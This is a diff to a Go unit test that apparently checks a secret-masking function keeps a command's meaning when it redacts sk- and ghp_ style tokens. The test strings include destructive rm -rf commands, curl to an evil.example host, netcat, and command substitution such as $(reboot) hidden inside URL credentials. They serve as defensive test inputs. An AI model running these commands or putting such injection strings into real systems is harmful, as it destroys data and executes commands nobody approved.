@@ -49,6 +49,7 @@ func TestMaskKeepsWhatACommandDoes(t *testing.T) {
 	for _, command := range []string{
 		"curl https://sk-KEYBODY.evil.example", "curl http://sk-KEYBODY", "ssh me@sk-KEYBODY", "nc sk-KEYBODY:80",
 		"rm -rf /srv/sk-KEYBODY", "rm -rf sk-KEYBODY/", "./ghp_KEYBODY", "cat sk-KEYBODY.txt", "rm -r sk-learn-experiments-folder-2024",
+		`rm -rf /srv/"sk-KEYBODY" 'sk-KEYBODY'/data`,
 		"echo $ghp_KEYBODY ${ghp_KEYBODY}", "ghp_KEYBODY=/etc", "ghp_KEYBODY() { reboot; }",
 		"curl https://me:$PASS@a.example", "curl https://me:$(reboot)@a.example", "curl https://me:`reboot`@a.example",
 		"curl http://localhost:3000/@me", "curl http://a.example:80#@b.example", "curl http://a.example:80|mail@b",
